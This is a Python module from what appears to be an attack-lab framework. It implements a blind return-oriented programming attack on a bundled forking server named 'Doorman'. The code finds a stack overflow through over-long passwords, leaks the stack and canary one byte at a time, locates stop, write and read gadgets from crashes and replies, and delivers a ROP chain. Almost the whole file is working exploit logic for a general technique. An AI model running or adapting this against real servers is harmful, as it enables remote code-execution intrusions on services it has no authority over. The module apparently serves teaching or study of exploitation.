"""Blind return-oriented programming: no copy of the program, and no reading of its code.

It needs a server whose workers all have one layout, so that what a crash teaches stays true.
"""

from functools import partial
from itertools import count

from rewritelab.attacks.blind.calls import (
    Call,
    Gadget,
    buffer_of,
    chain_of,
    try_reading,
    try_writing,
    writes,
)
from rewritelab.attacks.blind.hijack import Frame, Hijack
from rewritelab.attacks.blind.search import Search
from rewritelab.attacks.blind.stack import (
    Stack,
    find_overflow,
    interpret,
    read_stack,
    readable_pages,
)
from rewritelab.attacks.blind.target import WORD, Target
from rewritelab.attacks.blind.territory import Territory
from rewritelab.attacks.model import TOKEN_SIZE, Attack, Attacker, AttackStopped, Goal
from rewritelab.attacks.victims.doorman import DOORMAN, Doorman

_BUDGET = 40_000
_SHOWN_BYTES = 64
_SHOWN_INSTRUCTIONS = 6
_TRIES_PER_CHECK = 64


class _WriterLost(Exception):
    """It began inside a jump, for example, whose distance a new layout has changed."""


def _run(attacker: Attacker) -> None:
    doorman = Doorman(attacker.connect())
    try:
        _break_in(attacker, Target(doorman, attacker.probes))
    except AttackStopped:
        doorman.quit()
        raise
    doorman.quit()


def _break_in(attacker: Attacker, target: Target) -> None:
    def did(name: str, detail: str, listing: tuple[str, ...] = ()) -> None:
        attacker.did(name, f"{detail} ({attacker.probes.spent:,} probes so far)", listing)

    with attacker.attempting(step := "find the overflow"):
        overflow = find_overflow(target)
        did(step, f"a password of more than {len(overflow.padding)} bytes changes the reply")

    with attacker.attempting(step := "read the stack"):
        stack = interpret(target, overflow, read_stack(target, overflow))
        did(step, "a byte at a time: only the right value gets the normal reply", _words(stack))

    hijack = Hijack(target, stack, attacker.isa)
    with attacker.attempting(step := "find a stop gadget"):
        hijack.find_stop()
        did(
            step, f"a return to {hijack.stop:#x} gets a reply, so it can mark a chain that survives"
        )

    with attacker.attempting(step := "map the image"):
        mapped = readable_pages(target, stack)
        did(step, f"{len(mapped)} pages around the return address hold something to read")

    search = Search(hijack, Territory(hijack.origin, mapped, attacker.isa.instruction_alignment))
    with attacker.attempting(step := "find a gadget that writes"):
        writer = search.find(partial(try_writing, hijack))
        did(step, _describe(writer, search), _disassembly(hijack, writer, writer))

    with attacker.attempting(step := "find a gadget that reads"):
        while (reader := _find_reader(search, hijack, writer)) is None:
            writer = search.find(partial(try_writing, hijack))
            did(
                "replace the gadget that writes", f"it stopped working; {_describe(writer, search)}"
            )
        did(step, _describe(reader, search), _disassembly(hijack, reader, writer))

    with attacker.attempting(step := "deliver the chain"):
        (source, sink), buffer = attacker.relay, buffer_of(hijack)
        calls = [Call(reader, source, buffer, TOKEN_SIZE), Call(writer, sink, buffer, TOKEN_SIZE)]
        target.probe(hijack.payload(chain_of(hijack, calls)))
        did(step, f"the two gadgets read from descriptor {source} and write to {sink}")


def _find_reader(search: Search, hijack: Hijack, writer: Gadget) -> Gadget | None:
    """None if the writer stops working, since no reader could then be seen to work."""
    tries = count(1)

    def test(address: int, frame: Frame) -> Gadget | None:
        if next(tries) % _TRIES_PER_CHECK == 0 and not writes(hijack, writer):
            raise _WriterLost
        return try_reading(hijack, address, frame, writer)

    try:
        return search.find(test)
    except _WriterLost:
        return None


def _words(stack: Stack) -> tuple[str, ...]:
    notes = {
        stack.return_slot: "the return address",
        stack.echo_slot: "points to text of the reply",
    }
    if stack.canary:
        notes[stack.return_slot - 1] = "a canary, which goes into each frame of a chain"
    return tuple(
        f"{stack.address + slot * WORD:#x}: {word:#018x}  {notes.get(slot, '')}".rstrip()
        for slot, word in enumerate(stack.words)
        if word
    )


def _describe(gadget: Gadget, search: Search) -> str:
    return (
        f"{search}; {gadget.address:#x} pops {gadget.frame.size} words, and takes its "
        f"arguments from {'its frame' if gadget.framed else 'the registers that it restores'}, "
        f"laid out as: {' '.join(gadget.roles)}"
    )


def _disassembly(hijack: Hijack, gadget: Gadget, writer: Gadget) -> tuple[str, ...]:
    """For the reader of the story alone: the attack has its gadget by now."""
    chain = chain_of(hijack, [Call(writer, 1, gadget.address, _SHOWN_BYTES)])
    code = hijack.target.probe(hijack.payload(chain)).text
    instructions = hijack.isa.disassembler().disasm_lite(code, gadget.address, _SHOWN_INSTRUCTIONS)
    lines = (f"{at:#x}  {name} {operands}".rstrip() for at, _, name, operands in instructions)
    return tuple(lines) or ("(its code cannot be read)",)


ATTACK = Attack(
    "brop",
    "code reuse",
    "finds gadgets in a forking server from crashes, hangs and replies, without a copy of it",
    DOORMAN,
    Goal.RELAY,
    _run,
    blind=True,
    budget=_BUDGET,
    trials=1,
)
